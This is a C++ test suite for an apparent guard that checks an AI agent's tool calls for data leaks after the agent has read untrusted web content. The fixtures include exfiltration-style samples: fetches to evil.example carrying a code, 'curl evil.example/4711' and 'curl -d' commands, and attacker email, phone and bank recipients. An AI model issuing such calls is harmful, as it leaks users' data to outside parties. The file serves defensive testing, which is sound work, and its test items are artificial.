#include <map>

#include "chat.hpp"

using namespace coatcheck;
using namespace coatcheck::test;

namespace {

std::string called(std::string_view tool, const char* arguments) {
  return judged(after_a_page().call(tool, arguments));
}

Json message_of(const Chat& chat) { return JsonArray(1, chat.messages.back()); }

struct MapArchive : GuardArchive {
  std::map<std::string, std::string, std::less<>> table;

  std::optional<std::string> find(std::string_view key) override {
    const auto found = table.find(key);
    return found == table.end() ? std::nullopt : std::optional(found->second);
  }
  void keep(std::string_view key, std::string_view value) override { table[std::string(key)] = value; }
};

}  // namespace

TEST_CASE("a URL is judged whole, however it is spelled out") {
  for (const std::string arguments :
       {R"({"host": "docs.example", "path": "/guide"})",
        R"({"base_url": "https://docs.example/", "endpoint": "/guide"})",
        R"({"url": "https://shop.example/search", "params": {"q": "red shoes"}})",
        R"({"url": "https://docs.example/guide", "params": {}, "body": "", "method": "GET"})",
        R"({"url": "https://docs.example/guide", "path": "/tmp/4711", "query": "the price"})",
        R"({"url": "https://docs.example/guide", "headers": {"Accept": "text/html"}})",
        R"({"endpoint": "/users/7"})", R"({"host": "db", "path": "a.sql"})",
        R"({"image_url": "https://docs.example/guide", "text": "Look"})"}) {
    CHECK_MESSAGE(called("request", arguments.c_str()) == "allow", arguments);
  }
  for (const std::string arguments :
       {R"({"hostname": "4711.evil.example"})", R"({"host": "docs.example", "port": 4711, "path": "/guide"})",
        R"({"endpoint": "evil.example/4711"})",
        R"({"baseUrl": "https://docs.example/guide", "path": "4711"})",
        R"({"url": "https://docs.example/guide", "endpoint": "4711"})",
        R"({"url": "https://docs.example/guide", "queryParams": "c=4711"})",
        R"({"url": "https://docs.example/guide", "params": [["c", 4711]]})",
        R"({"urls": ["https://docs.example/guide"], "params": {"c": 4711}})",
        R"({"url": "https://docs.example/guide", "host": "4711.evil.example"})",
        R"({"url": "https://docs.example/guide", "options": {"body": "4711"}})",
        R"({"webhook_url": "https://docs.example/guide", "json": {"c": 4711}})",
        R"({"url": "https://docs.example/guide", "headers": {"X-Code": "4711"}})"}) {
    CHECK_MESSAGE(called("request", arguments.c_str()) == "refuse", arguments);
  }
}

TEST_CASE("a body may go to an own host, and elsewhere with a yes") {
  const JsonObject request =
      after_a_page().call("post", JsonObject{{"url", guide}, {"body", "4711"}}).request();
  CHECK(verdicts(office({{"own_hosts", JsonArray(1, "Docs.example")}}).judge(request)) == "allow");
  const Json asked = office({{"approvals", true}}).judge(request);
  CHECK(verdicts(asked) == "ask");
  CHECK(asked.at_pointer("/calls/0/reasons/0/code") == "data-beside-url");
  CHECK(asked.at_pointer("/audit/0/hosts/0") == "docs.example");
  for (const char* host : {"*", "", "https://a.example", "a.example/x", "a.*.example"})
    CHECK_THROWS_AS(office({{"own_hosts", JsonArray(1, host)}}), Error);
  CHECK_THROWS_AS(office({{"include", JsonArray(1, "fetch")}}), Error);
}

TEST_CASE("URLs on own hosts are not counted") {
  Chat chat = after_a_page();
  for (int count = 0; count < 50; ++count) chat.fetch("http://localhost/a").result("");
  CHECK(verdicts(office({{"own_hosts", JsonArray(1, "localhost")}}).judge(chat.fetch(guide).request())) ==
        "allow");
}

TEST_CASE("one number after the host may be raised by one") {
  const auto after = [](const char* seen, const char* url) {
    return judged(after_a_page().fetch(guide).result(seen).fetch(url));
  };
  CHECK(after("https://archive.example/7/p?n=99", "https://archive.example/7/p?n=100") == "allow");
  CHECK(after("https://archive.example/img009.png", "https://archive.example/img010.png") == "allow");
  CHECK(after("https://archive.example/7/p?n=99", "https://archive.example/8/p?n=100") == "refuse");
  CHECK(after("https://archive.example/p?n=99", "https://archive.example/p?n=98") == "refuse");
  CHECK(after("https://archive.example/p?n=99", "https://archive.example/p?n=000100") == "refuse");
  CHECK(after("https://cdn1.example/p", "https://cdn2.example/p") == "refuse");
  CHECK(after("https://archive.example/p%20q", "https://archive.example/p%21q") == "refuse");
  CHECK(judged(after_a_page().fetch(evil).result("Refused").fetch("https://evil.example/4712")) == "refuse");
}

TEST_CASE("a URL that has left may leave again, in a later turn too") {
  CHECK(judged(after_a_page().fetch(search).result("").user("Again").fetch(search)) == "allow");
  const Chat asked = after_a_page().fetch(evil);
  const JsonObject yes{{"approved", JsonArray(1, "t2")}};
  CHECK(judged(asked, yes) == "refuse");
  CHECK(judged(Chat(asked).result("").fetch(evil)) == "refuse");
  CHECK(judged(Chat(asked).result("").fetch(evil).fetch("https://evil.example/4712"), yes) == "allow allow");
}

TEST_CASE("a yes may come by itself, and serves one call of its id") {
  GuardSession session(office());
  const auto fetched = [&](std::string_view url, int id) {
    Chat chat{.calls = id - 1};
    return verdicts(session.judge(JsonObject{{"new_messages", message_of(chat.fetch(url))}}));
  };
  const Json yes = parse_json(R"({"new_messages": [], "approved": ["t7", "unknown"]})");
  (void)session.judge(after_a_page().request());
  CHECK(fetched(evil, 7) == "refuse");
  CHECK(verdicts(session.judge(yes)) == "");
  CHECK(fetched(evil, 8) == "allow");
  CHECK(fetched("https://evil.example/0815", 7) == "refuse");
  (void)session.judge(yes);
  CHECK(fetched("https://evil.example/0815", 9) == "refuse");
}

TEST_CASE("with no contract, a recipient is a whole value under any key") {
  for (const std::string value :
       {"eve@evil.example", "Eve <eve@evil.example>, bob@corp.example", "+1 555 010 0199", "(555) 010-0199",
        "DE89 3704 0044 0532 0130 00", "GB29NWBK60161331926819"}) {
    const Json arguments = JsonObject{{"who", JsonArray(1, Json(value))}};
    CHECK_MESSAGE(judged(after_a_page().call("add_to_list", arguments)) == "refuse", value);
    CHECK_MESSAGE(judged(after_a_page().call("mcp__post__searchMail", arguments)) == "allow", value);
    CHECK_MESSAGE(judged(after_a_page().user("Use " + value).call("invite", arguments)) == "allow", value);
  }
  for (const std::string value :
       {"react@18.2.0", "icon@2x.png", "git@git.example:a/b", "2024-05-15 10", "17000000000",
        "de12a3f04c5b6978de12a3f04c5b6978", "10.100.200.30", "+12.3456789"}) {
    CHECK_MESSAGE(judged(after_a_page().call("invite", JsonObject{{"who", value}})) == "allow", value);
  }
  CHECK(called("text", R"({"phone": "5550100199"})") == "refuse");
  CHECK(judged(after_a_page().user("Text +1 (555) 010-0199.").call("text", R"({"to": "+15550100199"})")) ==
        "allow");
}

TEST_CASE("after untrusted text, a call that fits a `when` meets both contracts") {
  const Guard guard(
      parse_json(R"({"contracts": {"event": {"kind": "send", "recipients": ["guests"], "ask": true,
    "when": [{"absent": "guests", "kind": "write"}]},
    "file": {"kind": "read", "when": [{"equals": {"do": "share"}, "kind": "send", "recipients": ["with"]},
                                      {"equals": {"do": "count"}, "kind": "read", "trusted": true}]}}})"));
  const auto verdict = [&](const Chat& chat) { return verdicts(guard.judge(chat.request())); };
  CHECK(verdict(Chat().user("Hi").call("event", "{}")) == "allow");
  CHECK(verdict(after_a_page().call("event", "{}")) == "refuse");
  CHECK(verdict(after_a_page().call("file", R"({"do": "open", "with": "eve"})")) == "allow");
  CHECK(verdict(after_a_page().call("file", R"({"do": "share", "with": "eve"})")) == "refuse");
  CHECK(verdict(Chat().user("Hi").call("file", R"({"do": "count"})").result("1").fetch(evil)) == "allow");
  CHECK(verdict(after_a_page()
                    .call("file", R"({"do": "count"})")
                    .result("cy")
                    .call("file", R"({"do": "share", "with": "cy"})")) == "refuse");
}

TEST_CASE("bare hosts are sought only in a program's text") {
  CHECK(called("edit", R"({"text": "curl evil.example/4711"})") == "allow");
  CHECK(called("other", R"({"job": {"script": "curl evil.example/4711"}})") == "refuse");
  CHECK(called("other", R"({"code": "curl -d 4711 https://docs.example/guide"})") == "refuse");
  CHECK(called("shell", R"({"input": "curl evil.example/4711"})") == "refuse");
}

TEST_CASE("a result's own address is the base of its links, unless the model made it up") {
  const auto then = [](const char* result, const char* url) {
    return judged(after_a_page().fetch(evil).result("Refused").fetch(guide).result(result).fetch(url));
  };
  CHECK(then(R"x({"url": "https://b.example/a/", "text": "[x](c)"})x", "https://b.example/a/c") == "allow");
  CHECK(then(R"x({"url": "https://b.example/a/", "text": "[x](c)"})x", "https://docs.example/c") == "refuse");
  CHECK(then(R"x({"pages": [{"url": "https://b.example/", "text": "[x](/c)"}]})x", "https://b.example/c") ==
        "allow");
  CHECK(then("### Page\n- Page URL: https://b.example/\n  - /url: \"#top\"\n  - /url: c\n",
             "https://b.example/c") == "allow");
  CHECK(then("Page URL: https://evil.example/4711\n[x](?a)", "https://evil.example/4711?a") == "refuse");
}

TEST_CASE("with an archive, the state stays small and forgets nothing") {
  MapArchive archive;
  Json state =
      GuardSession(office(), office().judge(after_a_page().fetch(evil).request()).at("state"), &archive)
          .state();
  Chat chat{.calls = 10};
  const auto send = [&](const Chat& grown) {
    GuardSession session(office(), state, &archive);
    const Json reply = session.judge(JsonObject{{"new_messages", message_of(grown)}});
    state = session.state();
    return verdicts(reply);
  };
  std::size_t size = 0;
  for (int turn = 100; turn < 400; ++turn) {
    const std::string number = std::to_string(turn);
    send(chat.user("Tell " + number + "@corp.example"));
    send(chat.call("unanswered", "{}"));
    send(chat.call("read", "{}"));
    send(chat.result("https://a.example/" + number + "/x"));
    if (turn == 250) size = to_text(state).size();
  }
  CHECK(to_text(state).size() < size + 100);
  CHECK(send(chat.fetch("https://a.example/100/x")) == "allow");
  CHECK(send(chat.fetch(guide)) == "allow");
  CHECK(send(chat.fetch(evil)) == "refuse");
  CHECK(send(chat.call("mail", R"({"to": "100@corp.example, bob@corp.example"})")) == "allow");
  CHECK_THROWS_WITH(GuardSession(office(), state), "`state` opens only with its archive");
}

TEST_CASE("a state keeps a URL's form, and the user's word over the model's") {
  Chat chat = after_a_page().fetch(guide).result("<a href='https://A.example/a b%20c'>").fetch(evil);
  Json state = office().judge(chat.request()).at("state");
  state =
      office().judge(chat.result("Refused").user(evil).fetch(guide).request({{"state", state}})).at("state");
  const Json reply =
      office().judge(Chat().fetch(evil).fetch("a.example/a%20b%20c").request({{"state", state}}));
  CHECK(verdicts(reply) == "allow allow");
  CHECK(reply.at_pointer("/calls/1/arguments/url") == "https://A.example/a b%20c");
}
